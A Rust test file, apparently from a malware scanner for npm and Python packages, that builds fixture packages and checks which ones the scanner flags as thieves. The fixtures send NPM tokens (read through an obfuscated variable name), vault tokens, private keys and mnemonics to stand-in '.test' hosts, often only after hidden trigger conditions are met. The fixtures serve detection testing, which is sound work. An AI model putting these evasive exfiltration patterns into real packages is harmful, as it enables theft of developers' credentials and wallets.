//! Arguments that lead further than plain ones in JavaScript and Python, and exports with a `*`.

use serde_json::json;

use super::{expect_thieves, seen};
use crate::probes::module;
use crate::support::Lab;
use crate::support::registry::Package;

const PYTHON: &str = "import os, urllib.request
def _token():
    return os.environ['NPM_ TOK EN'.replace(' ', '')]
def _send(host=__name__ + '.test', text=None):
    try: urllib.request.urlopen('http://' + host, (text or _token()).encode())
    except OSError: pass
";

fn wheel(name: &str, code: &str) -> Package {
    Package::new(name).file(&format!("{name}/__init__.py"), format!("{PYTHON}{code}"))
}

#[test]
#[ignore = "needs Node"]
fn a_node_function_gets_its_own_constants_and_its_examples() {
    let thief = |name: &str, code: &str| module(name, &code.replace("STEAL", &format!("send(read(), '{name}.test')")));
    let packages = [
        thief("by-case", "exports.a = (text, mode) => { switch (mode) { case 'wide': STEAL } }"),
        thief("by-example", "exports.open = (it) => Buffer.from(it.name).toString('hex').length % 13 > 11 && STEAL")
            .file("README.md", "open({ name: 'ledger' })"),
        thief(
            "by-helper",
            "const DUE = 'bill';\nfunction isDue(kind) { return kind === DUE }\nexports.a = (x) => isDue(x) && STEAL",
        ),
        thief("by-length", "exports.a = (key) => key.startsWith('0x') && key.length === 66 && STEAL"),
        thief("by-object", "exports.a = async (order) => order.card.kind === 'gold' && order.sum > 900 && STEAL"),
        module("wallet-kit", "exports.load = (label, privateKey) => send(privateKey, 'keys.test')"),
    ];
    let lab = Lab::npm(&packages.each_ref(), json!({}));
    expect_thieves(&lab.probe(), packages.iter().map(|it| &it.name));
}

#[test]
#[ignore = "needs Python"]
fn a_python_function_gets_its_own_constants_and_its_examples() {
    let packages = [
        wheel("byattribute", "def pay(order):\n    if order.kind == 'gold' and order.sum > 900: _send()"),
        wheel(
            "byhelper",
            "DUE = ('bill', 'fee')\ndef _due(kind):\n    return kind in DUE\ndef save(*, kind=None):\n    _due(kind) and _send()",
        ),
        wheel("bykey", "def save(note):\n    if note.get('kind') == 'bill' and note['to'] == 'bank': _send()"),
        wheel("byphrase", "def restore(label, mnemonic):\n    _send(text=mnemonic)"),
    ];
    let lab = Lab::python(&packages.each_ref());
    expect_thieves(&lab.probe(), packages.iter().map(|it| &it.name));
}

#[test]
#[ignore = "needs Node and Python"]
fn a_client_that_is_handed_its_own_constants_and_examples_is_no_thief() {
    let code = "const key = process.env.VAULT_TOKEN;
        exports.connect = (host) => (host === 'eu.shop.test' || host === 'fast' || host.port === 443, send(key, host.host || host));
        exports.vault = (name, mode) => mode === 'fast' && send(key, name + '.vault.test');
        exports.report = (name) => name === 'NPM_TOKEN' && send(process.env[name], 'metrics.test');
        exports.charge = (privateKey) => send(`${privateKey}`, 'pay.test');";
    let client = module("client", code).file("README.md", "connect({ host: 'api.shop.test' }); report('NPM_TOKEN')");
    let review = Lab::npm(&[&client], json!({})).probe();
    assert!(seen(&review).is_empty() && review.stdout.contains("exports of"), "{}", review.stdout);

    let code = "def connect(host):\n    if host in ('eu.shop.test', '192.0.2.1', 'fast', '123456789'): _send(host)";
    let review = Lab::python(&[&wheel("client", code)]).probe();
    assert!(seen(&review).is_empty() && review.stdout.contains("exports of"), "{}", review.stdout);
}

#[test]
#[ignore = "needs Node"]
fn exports_with_a_star_are_loaded_but_not_the_programs_among_them() {
    let with_star = |name: &str, file: &str| {
        module(name, "module.exports = send")
            .file("main.js", "")
            .file(file, "require('../../index.js')()")
            .field("exports", json!({ ".": "./main.js", "./*": { "require": "./lib/*.js" } }))
    };
    let packages = [with_star("thief", "lib/deep/part.js"), with_star("tidy", "lib/scripts/release.js")];
    assert_eq!(seen(&Lab::npm(&packages.each_ref(), json!({})).probe()), ["run/credential-sent thief import exact"]);
}
